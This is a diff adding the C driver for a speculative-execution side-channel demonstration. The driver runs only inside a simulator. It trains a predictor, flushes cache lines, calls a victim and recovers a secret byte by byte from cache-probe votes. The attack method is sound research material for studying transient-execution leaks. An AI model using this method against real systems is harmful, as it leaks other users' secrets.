@@ -1,0 +1,83 @@
+#include "attack.h"
+
+#include <err.h>
+#include <fcntl.h>
+#include <signal.h>
+#include <stdio.h>
+#include <string.h>
+#include <unistd.h>
+
+#include "m5ops.h"
+
+/* Several trials, so that an interrupt between training and use cannot hide a leak. */
+enum { TRIALS = 6, TRAINING_ROUNDS = 3 };
+
+static void refuse(int signal_number) {
+    static const char message[] = "This demonstration runs only inside the wrongpath simulator.\n";
+    (void)signal_number;
+    _exit(write(STDERR_FILENO, message, sizeof message - 1) < 0 ? 1 : 2);
+}
+
+void require_simulator(void) {
+    signal(SIGILL, refuse);
+    if (m5_sum(1, 2, 3, 4, 5, 6) != 21) refuse(0);
+    signal(SIGILL, SIG_DFL);
+}
+
+void read_secret(uint8_t secret[SECRET_BYTES]) {
+    static const char path[] = "/wrongpath/secret";
+    const int file = open(path, O_RDONLY);
+    if (file < 0 || read(file, secret, SECRET_BYTES) != SECRET_BYTES) err(1, "%s", path);
+    close(file);
+}
+
+/* The value with the most votes, or -1 if no value has more than every other. */
+static int winner(const unsigned votes[256]) {
+    int best = -1;
+    unsigned most = 0;
+    for (int value = 0; value < 256; ++value) {
+        if (votes[value] < most) continue;
+        best = votes[value] > most ? value : -1;
+        most = votes[value];
+    }
+    return best;
+}
+
+int demonstrate(const struct attack* attack, int argc, char** argv) {
+    bool trains = true;
+    bool delays = true;
+    for (int n = 1; n < argc; ++n) {
+        if (strcmp(argv[n], "no-training") == 0)
+            trains = false;
+        else if (strcmp(argv[n], "no-delay") == 0)
+            delays = false;
+        else
+            errx(2, "usage: %s [no-training] [no-delay]", argv[0]);
+    }
+    if (!channel_self_test(attack->probe)) return 0;
+
+    int guesses[SECRET_BYTES];
+    long victim_runs = 0;
+    m5_work_begin(0, 0);
+    for (unsigned index = 0; index < SECRET_BYTES; ++index) {
+        unsigned votes[256] = {0};
+        for (unsigned trial = 0; trial < TRIALS; ++trial) {
+            flush_probe(attack->probe);
+            /* A call of its own brings the victim's target into its cache and its TLB. */
+            if (!delays) attack->call_victim(index);
+            for (unsigned round = 0; trains && round < TRAINING_ROUNDS; ++round) attack->train();
+            if (delays) flush_line(attack->victim_slot);
+            victim_runs = attack->call_victim(index);
+            collect_votes(attack->probe, votes);
+        }
+        guesses[index] = winner(votes);
+    }
+    m5_work_end(0, 0);
+
+    printf("victim runs: %ld of %d\nrecovered:", victim_runs,
+           SECRET_BYTES * TRIALS * (delays ? 1 : 2));
+    for (unsigned index = 0; index < SECRET_BYTES; ++index)
+        printf(guesses[index] < 0 ? " --" : " %02x", guesses[index]);
+    printf("\n");
+    return 0;
+}
